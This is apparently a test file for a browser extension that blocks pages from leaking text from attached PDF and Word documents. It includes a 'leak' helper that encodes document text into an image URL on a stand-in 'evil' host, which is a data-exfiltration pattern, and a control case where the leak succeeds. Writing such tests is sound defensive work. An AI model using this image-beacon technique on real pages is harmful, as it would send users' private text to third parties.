import { mkdtempSync, rmSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { afterEach, beforeAll, describe, expect, it } from 'vitest';
import {
  BROWSERS,
  launch,
  runsSharedCode,
  type Sink,
  type Site,
  startSink,
  startSite,
  type Tab,
  type TestBrowser,
  until,
} from '../harness';
import { docxOf, lockedPdf, paragraph, pdfOf } from '../harness/documents';

const CHINESE = '王秀英的糖尿病复查安排在下周三';
const ENGLISH = 'The merger with Halvorsen Marine closes on the ninth of March';
const PAGE = `<!doctype html><input type="file" multiple><textarea></textarea><main></main>
<script>ondragover = ondrop = (event) => event.preventDefault()</script>`;

describe.each(BROWSERS)('attached documents in %s', (kind) => {
  let browser: TestBrowser;
  let site: Site;
  let sink: Sink;
  let folder: string;

  beforeAll(async () => {
    [browser, site, sink] = await Promise.all([launch(kind), startSite({ '/': PAGE }), startSink()]);
    folder = mkdtempSync(join(tmpdir(), 'sluice-documents-'));
    // Here only evidence stops an image.
    await browser.sluice.protect(site.origin, { mode: 'relaxed' });
    return async () => {
      await Promise.all([browser.close(), site.close(), sink.close()]);
      rmSync(folder, { recursive: true });
    };
  });

  afterEach(async () => {
    await browser.closeTabs();
    await until(async () => (await browser.sluice.waiting()).length === 0);
    sink.clear();
  });

  function save(files: Record<string, Uint8Array>) {
    for (const [name, content] of Object.entries(files)) writeFileSync(join(folder, name), content);
    return Object.keys(files).map((name) => join(folder, name));
  }

  async function choose(tab: Tab, files: Record<string, Uint8Array>) {
    if (kind === 'chromium') await tab.page.setInputFiles('input', save(files));
    else await (await tab.page.$('input')).uploadFile(...save(files));
  }

  async function drop(tab: Tab, files: Record<string, Uint8Array>) {
    const session = await tab.page.context().newCDPSession(tab.page);
    const data = { items: [], files: save(files), dragOperationsMask: 1 };
    for (const type of ['dragEnter', 'dragOver', 'drop'])
      await session.send('Input.dispatchDragEvent', { type, x: 20, y: 200, data });
  }

  /** No driver can put a document on the clipboard. So the key is real, and the content script's clipboard is not. */
  async function paste(tab: Tab, files: Record<string, Uint8Array>) {
    const session = await tab.page.context().newCDPSession(tab.page);
    const worlds = [];
    session.on('Runtime.executionContextCreated', ({ context }) => worlds.push(context));
    await session.send('Runtime.enable');
    const fill = (contents: [string, number[]][]) => {
      const clipboard = new DataTransfer();
      for (const [name, bytes] of contents) clipboard.items.add(new File([new Uint8Array(bytes)], name));
      Object.defineProperty(ClipboardEvent.prototype, 'clipboardData', { value: clipboard });
    };
    const contents = Object.entries(files).map(([name, content]) => [name, [...content]]);
    await session.send('Runtime.evaluate', {
      contextId: worlds.find(({ origin }) => origin.startsWith('chrome-extension:')).id,
      expression: `(${fill})(${JSON.stringify(contents)})`,
    });
    await tab.click('textarea');
    await tab.press('ControlOrMeta+V');
  }

  async function attach(files: Record<string, Uint8Array>, origin = site.origin) {
    const tab = await browser.open(origin);
    await browser.barrier(tab);
    await choose(tab, files);
    return tab;
  }

  const seen = async (tab: Tab) => (await browser.sluice.overview(tab)).tab.seen;
  const untilRead = (tab: Tab) =>
    until(
      async () => {
        const { texts, unread } = await seen(tab);
        return texts.length > 0 && unread.every(({ problem }) => problem !== 'reading');
      },
      'the files to be read',
      60_000,
    );
  const leak = (text: string) => sink.url('evil', `/p.png?d=${encodeURIComponent(text)}`);
  const show = (tab: Tab, src: string) =>
    tab.evaluate((url) => void document.body.append(Object.assign(new Image(), { src: url })), src);
  const reasonsOf = async (url: string) =>
    (await browser.sluice.waitForItem(url)).findings.map(({ reason }) => reason).join();

  it('the control leaks', async () => {
    const tab = await attach({ 'record.pdf': pdfOf([{ lines: [CHINESE] }]) }, site.originAt('control.test'));
    await show(tab, leak(CHINESE));
    await sink.waitFor(leak(CHINESE));
  });

  it('their text is stopped, other images load, and what was not read is named', async () => {
    const tab = await attach({
      'record.pdf': pdfOf([{ lines: [CHINESE] }]),
      'deal.docx': docxOf(paragraph('Draft'), { 'word/comments.xml': paragraph(ENGLISH) }),
      'locked.pdf': lockedPdf(),
      'scan.pdf': pdfOf([{}]),
      'cut.docx': docxOf('').subarray(0, 40),
    });
    await untilRead(tab);
    const harmless = sink.url('pictures', '/otter.png');
    for (const url of [leak(CHINESE), leak(ENGLISH), harmless]) await show(tab, url);

    expect(await reasonsOf(leak(CHINESE))).toContain('record.pdf');
    expect(await reasonsOf(leak(ENGLISH))).toContain('deal.docx');
    await sink.waitFor(harmless);
    await browser.barrier(tab);
    expect(sink.urls()).toEqual([harmless]);
    expect((await seen(tab)).unread).toEqual([
      { name: 'locked.pdf', problem: 'encrypted' },
      { name: 'scan.pdf', problem: 'scanned' },
      { name: 'cut.docx', problem: 'damaged' },
    ]);
  });

  // Only Chromium's driver can do these.
  it.runIf(kind === 'chromium').each([
    ['dropped', drop],
    ['pasted', paste],
  ])('%s ones are read too', async (_how, give) => {
    const tab = await browser.open(site.origin);
    await browser.barrier(tab);
    await give(tab, {
      'record.pdf': pdfOf([{ lines: [CHINESE] }]),
      'deal.docx': docxOf(paragraph(ENGLISH)),
      'locked.pdf': lockedPdf(),
    });
    await untilRead(tab);
    for (const text of [CHINESE, ENGLISH]) await show(tab, leak(text));

    expect(await reasonsOf(leak(CHINESE))).toContain('record.pdf');
    expect(await reasonsOf(leak(ENGLISH))).toContain('deal.docx');
    await browser.barrier(tab);
    expect(sink.urls()).toEqual([]);
    expect((await seen(tab)).unread).toEqual([{ name: 'locked.pdf', problem: 'encrypted' }]);
  });

  it.runIf(runsSharedCode(kind))('a long one is known again after the background has stopped', async () => {
    const filler = Array.from({ length: 1500 }, (_, at) => paragraph(`${at} ${'and so on '.repeat(80)}`));
    const tab = await attach({ 'long.docx': docxOf(paragraph(ENGLISH) + filler.join('')) });
    await untilRead(tab);
    await until(() =>
      browser.inExtension(
        async () => (await chrome.storage.session.get())['unsaved-conversations']?.length === 0,
      ),
    );
    await browser.stopBackground();
    await show(tab, leak(ENGLISH));
    expect(await reasonsOf(leak(ENGLISH))).toContain('long.docx');
    await browser.barrier(tab);
    expect(sink.urls()).toEqual([]);
  });

  it.runIf(runsSharedCode(kind))('a request that came before the text is judged again', async () => {
    await browser.sluice.setMode(site.origin, 'standard');
    const tab = await browser.open(site.origin);
    await show(tab, leak(ENGLISH));
    expect(await reasonsOf(leak(ENGLISH))).not.toContain('deal.pdf');
    await choose(tab, { 'deal.pdf': pdfOf([{ lines: [ENGLISH] }]) });
    await browser.sluice.waitForItem(
      ({ findings, unseen }) =>
        findings.some(({ reason }) => reason.includes('deal.pdf')) && unseen !== 'file',
    );
  });
});
